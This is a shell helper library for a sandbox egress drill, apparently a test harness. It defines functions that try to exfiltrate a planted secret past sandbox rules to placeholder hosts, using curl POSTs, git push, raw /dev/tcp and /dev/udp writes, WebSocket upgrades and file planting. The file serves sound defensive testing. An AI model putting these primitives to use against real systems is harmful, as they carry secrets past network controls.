# shellcheck shell=sh disable=SC2015,SC2016,SC2034,SC2154
# What the scripts in probes.cpp can use. The drill sets these first:
#
#   OUT        the scratch home, which holds the project and lies outside it
#   ROOT       the folder above that
#   COLLECTOR  HOST[:PORT] that the sandbox is meant to allow
#   ELSEWHERE  HOST[:PORT] that it is not
#   UNLISTED   a name that no allowlist should have, and that resolves nowhere
#   SCHEME     https, or http for a gateway that does not trust the collector
#   DIRECT     ADDRESS:PORT of the same, for TCP and UDP
#   BYSTANDER  the id of a process outside the sandbox
#
# and for each probe ID, which its traffic must bear, and S, the secret.

# Wherever the sandbox starts this, and whatever it passes in, only the scratch project is touched.
cd "$OUT/project" && cat drill.sh >/dev/null || exit
unset no_proxy NO_PROXY GIT_DIR GIT_WORK_TREE GIT_COMMON_DIR GIT_INDEX_FILE GIT_OBJECT_DIRECTORY GIT_TEMPLATE_DIR \
  GIT_ALTERNATE_OBJECT_DIRECTORIES
export GIT_CONFIG_GLOBAL=/dev/null GIT_CONFIG_NOSYSTEM=1
export GIT_SSL_NO_VERIFY=1 GIT_TERMINAL_PROMPT=0 GIT_AUTHOR_NAME=drill GIT_COMMITTER_NAME=drill \
  GIT_AUTHOR_EMAIL=drill@drill.test GIT_COMMITTER_EMAIL=drill@drill.test

# Prints the response with its headers, then "@response CONNECT_STATUS STATUS EXIT_CODE".
ask() {
  response_code=$(curl -q -sk -m 5 -D "$WORK/head" -o "$WORK/response" -w '%{http_connect} %{http_code}' "$@")
  exit_code=$?
  cat "$WORK/head" "$WORK/response"
  : >"$WORK/head" 2>"$WORK/response"
  printf '\n@response %s %s\n' "${response_code:-0 0}" $exit_code
}

# A rule may allow only reads, or only writes. Sends one of each to a URL.
read_and_write() { ask "$1" && ask -d drill "$1"; }

has_proxy() { [ -n "${https_proxy:-}${HTTPS_PROXY:-}" ]; }

# Tells the drill what the collector would get, if that is not the secret as it is.
expect() { echo "@expect $ID $(od -An -v -tx1 | tr -d ' \n')"; }
says() { printf %s "$1" | expect; }

# A file with the secret in it, long enough for any compression to hide it.
file() {
  n=0
  while [ $((n += 1)) -le 60 ]; do echo "SETTING_$n=some ordinary value"; done
  echo "VALUE=$S"
}

# Sends standard input as a body.
post() {
  cat >"$WORK/body"
  expect <"$WORK/body"
  ask --data-binary "@$WORK/body" "$@" "$SCHEME://$COLLECTOR/$ID"
}

# model DIALECT MEMBERS asks the stand-in for a provider. In the members, URL is one that no rule allows.
model() {
  printf '{"model":"drill",%s}' "$2" | sed "s|URL|https://$ELSEWHERE/$ID|" |
    ask -H Content-Type:application/json --data-binary @- "$SCHEME://$COLLECTOR/provider/$1"
}

hex() { od -An -v -tx1 | tr -d ' \n'; }

plant() { mkdir -p "./$(dirname "${1#"$PWD"/}")" && echo '# PLANTED' >>"$1"; }
git_folder() { mkdir -p "$1/.git/objects" "$1/.git/refs" && echo 'ref: refs/heads/main' >"$1/.git/HEAD"; }

repository() { cd "$WORK" && git init -q . && file >settings && git add settings && git commit -qm one; }
# The trace has the response headers, and so a refusal's code.
push() { says PACK && GIT_TRACE_CURL=1 GIT_TRACE_CURL_NO_DATA=1 git push -q "$SCHEME://$COLLECTOR/$ID" HEAD:refs/heads/main 2>&1; }

# socket PROTOCOL HOST:PORT writes standard input to it.
socket() { bash -c 'cat >"/dev/$0/${1%:*}/${1##*:}"' "$1" "$2"; }

# talk 'METHOD PATH' HEADERS BODY LATER speaks plain HTTP to the collector, and sends LATER once it has answered.
# It prints the reply. A control only has to arrive, and does not wait for a refusal.
talk() {
  case $COLLECTOR in *:*) to=$COLLECTOR ;; *) to=$COLLECTOR:80 ;; esac
  case $ID in *.control) timeout=.2 ;; *) timeout=2 ;; esac
  LC_ALL=C bash -c 'exec 3<>"/dev/tcp/${0%:*}/${0##*:}"; printf "$1" >&3; read -t 5 <&3; printf "$2" >&3
    read -r -t "$3" -N 9999 <&3; echo "$REPLY"' \
    "$to" "$1 HTTP/1.1\r\nHost: $COLLECTOR\r\n$2\r\n\r\n$3" "$4" $timeout
}
UPGRADE='Connection: Upgrade\r\nUpgrade: websocket\r\nSec-WebSocket-Version: 13\r\nSec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA=='

probe() {
  for program in $2; do command -v "$program" >/dev/null || { echo "@missing $1 $program" && return; }; done
  ID=$1 S=$3 WORK=$PWD/work/$1
  mkdir -p "$WORK" || return
  echo "@begin $ID"
  (eval "$4") </dev/null 2>/dev/null
  printf '\n@end %s\n' "$ID"
}
